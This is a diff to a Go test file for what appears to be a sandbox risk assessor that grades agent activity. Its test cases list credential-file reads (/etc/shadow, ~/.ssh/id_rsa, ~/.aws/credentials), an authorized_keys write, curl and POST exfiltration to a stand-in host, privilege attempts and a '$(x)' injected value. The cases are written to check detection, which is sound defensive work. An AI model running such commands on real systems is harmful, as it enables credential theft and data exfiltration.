@@ -107,6 +107,10 @@ func ran(args ...string) part {
 	}
 }
 
+func exited(code int32, stderr string) part {
+	return func(r *run) { r.Outcome.ExitCode, r.Outcome.Stderr = &code, &work.Output{Data: []byte(stderr)} }
+}
+
 func dangerous(r *run) { r.job.Result.Verdict = &pb.Verdict{Label: pb.LabelDangerous} }
 func wiped(r *run)     { r.WipedRoots = []string{workspace} }
 
@@ -148,7 +152,7 @@ func TestAssess(t *testing.T) {
 		{"a refactoring", parts{many(99, pb.OpModified, "src", tracked)}, "medium/medium mass_overwrite"},
 		{"removing build output", parts{dangerous, many(99, pb.OpDeleted, "build", output), modified("dist/a", output).with(empty)}, "medium/medium"},
 		{"removing a build's checkout", parts{deleted("build/dep/.git/HEAD", work.MarkHistoryWiped, output), deleted("build/dep/a.c", tracked, output)}, "medium/medium"},
-		{"installing packages", parts{created("node_modules/x/.github/workflows/ci.yml"), denied("open", "/home/u/.npmrc", work.RuleDeny)}, "medium/medium denied_read"},
+		{"installing packages", parts{created("node_modules/x/.github/workflows/ci.yml"), denied("open", "/home/u/.npmrc", work.RuleDeny)}, "medium/medium"},
 		{"an agent's worktree", parts{modified(".claude/worktrees/x/main.go")}, "medium/medium"},
 		{"an empty directory", parts{deleted("d").with(func(c *pb.Change) { c.Kind = pb.KindDirectory })}, "medium/medium"},
 
@@ -196,31 +200,46 @@ func TestAssess(t *testing.T) {
 
 		{"denied read", parts{denied("open", workspace+"/d/f", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
 		{"cat .npmrc", parts{ran("cat", "/home/u/.npmrc"), denied("open", "/home/u/.npmrc", work.RuleDeny)}, "low/high denied_read TRIPS TAINTS"},
-		{"git status meets a denied directory", parts{ran("git", "status"), denied("open", workspace+"/d", work.RuleDenyListing)}, "low/low denied_read"},
+		{"git status meets a denied directory", parts{ran("git", "status"), denied("open", workspace+"/d", work.RuleDenyListing)}, "low/low"},
 		{"ls of a denied directory", parts{ran("ls", "d/"), denied("open", workspace+"/d", work.RuleDenyListing)}, "low/high denied_read TRIPS TAINTS"},
 		{"a script reads a denied file", parts{denied("open", workspace+"/.env", work.RuleDeny)}, "low/high denied_read TRIPS TAINTS"},
 		{"a tool's name in a denied directory", parts{denied("open", workspace+"/d/.netrc", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
 		{"a script reads an unlisted key", parts{blocked(fsys, "open", "/home/u/.ssh/id_rsa", "not readable")}, "low/high denied_read TRIPS TAINTS"},
-		{"ssh looks for its keys", parts{ran("ssh", "host"), blocked(fsys, "open", "/home/u/.ssh/id_rsa", "not readable")}, "low/low denied_read"},
+		{"ssh looks for its keys", parts{ran("ssh", "host"), blocked(fsys, "open", "/home/u/.ssh/id_rsa", "not readable")}, "low/low"},
+		{"docker ps", parts{ran("docker", "ps"), denied("open", "/home/u/.docker/config.json", work.RuleDenyAbove), blocked(network, "connect", "/run/docker.sock", "")}, "low/low"},
+		{"kubectl config view", parts{ran("kubectl", "config", "view"), denied("open", "/home/u/.kube/config", work.RuleDenyAbove), denied("write", "/home/u/.kube/cache", work.RuleDenyAbove)}, "low/low"},
+		{"kubectl as a cover", parts{ran("kubectl"), ran("cat", "/home/u/.kube/config"), denied("open", "/home/u/.kube/config", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
+		{"a script reads another tool's keys", parts{denied("open", "/home/u/.aws/credentials", work.RuleDenyAbove)}, "low/high denied_read TRIPS TAINTS"},
+		{"ssh as a cover", parts{ran("ssh", "host"), denied("write", "/home/u/.ssh/authorized_keys", work.RuleDenyAbove)}, "low/high denied_write TRIPS TAINTS"},
+		{"perl looks a user up", parts{ran("psql", "--version"), blocked(fsys, "open", "/etc/shadow", "not readable")}, "low/low"},
+		{"cat /etc/shadow", parts{ran("cat", "/etc/shadow"), blocked(fsys, "open", "/etc/shadow", "not readable")}, "low/high denied_read TRIPS TAINTS"},
+		{"a font cache", parts{exited(0, ""), blocked(fsys, "write", "/var/cache/fontconfig/a", "not writable")}, "low/low write_outside_workspace"},
 		{"the private .bashrc", parts{func(r *run) {
 			r.Activity = []*pb.Activity{{Layer: fsys, Kind: "write", Target: "/home/u/.bashrc", Rule: string(work.RuleStartupFile)}}
 		}}, "low/medium home_startup_file TAINTS"},
 		{"protected on the host", parts{deleted("build/db", work.MarkProtected)}, "critical/critical protected_path delete TAINTS"},
-		{"a detail decides nothing", parts{blocked(fsys, "open", "/opt/x", "deny /opt/x")}, "low/low denied_read"},
+		{"a detail decides nothing", parts{blocked(fsys, "open", "/opt/x", "deny /opt/x")}, "low/low"},
 		{"unlisted read", parts{ran("cat", "/opt/x"), blocked(fsys, "open", "/opt/x", "not readable")}, "low/medium denied_read TAINTS"},
 		{"denied write", parts{denied("write", workspace+"/d/f", work.RuleDenyAbove)}, "low/high denied_write TRIPS TAINTS"},
 		{"delete outside", parts{blocked(fsys, "delete", "/etc/passwd", "not writable")}, "low/high write_outside_workspace TRIPS TAINTS"},
-		{"GET", parts{blocked(network, "request", "http://x.invalid/", "", "GET")}, "low/medium blocked_network TAINTS"},
-		{"POST", parts{blocked(network, "request", "http://x.invalid/", "", "POST")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
+		{"telemetry", parts{exited(0, ""), blocked(network, "request", "http://x.invalid/?api_key=public", "", "POST")}, "low/low blocked_network"},
+		{"a host that was needed", parts{exited(1, "ENOTFOUND x.invalid"), blocked(network, "connect", "x.invalid", "")}, "low/medium blocked_network nonzero_exit TAINTS"},
+		{"a named socket", parts{ran("curl", "--unix-socket", "/run/docker.sock"), blocked(network, "connect", "/run/docker.sock", "")}, "low/medium blocked_network TAINTS"},
+		{"GET", parts{ran("curl", "x.invalid"), blocked(network, "request", "http://x.invalid/", "", "GET")}, "low/medium blocked_network TAINTS"},
+		{"POST", parts{ran("python3", "-c", "post('http://x.invalid/')"), blocked(network, "request", "http://x.invalid/", "", "POST")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
 		{"a token in a URL", parts{blocked(network, "request", "http://x.invalid/"+token, "", "GET")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
 		{"a masked value in a URL", parts{blocked(network, "request", "http://x.invalid/********", "", "GET")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
-		{"curl -d", parts{ran("curl", "-d", "@f", "x"), blocked(network, "connect", "x.invalid:443", "")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
+		{"curl -d", parts{ran("curl", "-d", "@f", "https://x.invalid"), blocked(network, "connect", "x.invalid:443", "")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
 		{"an askable push", parts{blocked(network, "request", "https://x.invalid:8443/r", "", "POST"), func(r *run) {
 			r.Asks = []*pb.NetworkRequest{{Method: "POST", Host: "x.invalid", Port: 8443, Path: "/r"}}
 		}}, "low/high network_approval TAINTS"},
 		{"sudo", parts{ran("sudo", "true")}, "low/high privilege_attempt TRIPS TAINTS"},
 		{"mount", parts{blocked(pb.LayerSyscall, "syscall", "mount", "")}, "low/high privilege_attempt blocked_syscall TRIPS TAINTS"},
 		{"io_uring", parts{blocked(pb.LayerSyscall, "syscall", "io_uring_setup", "")}, "low/low blocked_syscall"},
+		{"a browser tries a sandbox", parts{exited(0, ""), blocked(pb.LayerSyscall, "syscall", "unshare", "")}, "low/low"},
+		{"unshare", parts{ran("unshare", "-U"), blocked(pb.LayerSyscall, "syscall", "unshare", "")}, "low/high privilege_attempt blocked_syscall TRIPS TAINTS"},
+		{"a tracer in the namespace lane", parts{ran("strace", "true"), blocked(pb.LayerSyscall, "syscall", "ptrace", "")}, "low/low blocked_syscall"},
+		{"the time limit", parts{func(r *run) { r.Outcome.Limit = "timeout" }}, "low/high limit_exceeded TRIPS"},
 		{"fork", parts{blocked(pb.LayerSubprocess, "syscall", "clone", "no subprocess")}, "low/medium blocked_subprocess TAINTS"},
 		{"a limit", parts{func(r *run) { r.Outcome.Limit = limit }}, "low/high limit_exceeded TRIPS TAINTS"},
 		{"a secret in the output", parts{func(r *run) { r.OutputSecrets = []string{"jwt"} }}, "low/medium secret_in_output TAINTS"},
@@ -270,6 +289,17 @@ func TestDetails(t *testing.T) {
 		if !slices.ContainsFunc(a.Findings, func(f *pb.Finding) bool { return strings.Contains(f.Detail, want) }) {
 			t.Errorf("no finding says %q: %v", want, a.Findings)
 		}
+	}
+}
+
+func TestABlockedHostIsOffered(t *testing.T) {
+	var parts []part
+	for _, target := range []string{"registry.npmjs.org:443", "registry.yarnpkg.com", "169.254.169.254:80", "10.0.0.5:5432", "$(x):443"} {
+		parts = append(parts, blocked(pb.LayerNetwork, "connect", target, ""))
+	}
+	found := assess(report(parts...), coding(t)).Findings
+	if len(found) != 1 || !strings.Contains(found[0].Detail, "'airlock policy allow bot @npm 10.0.0.5:5432', adding --tcp") {
+		t.Error(found)
 	}
 }
 
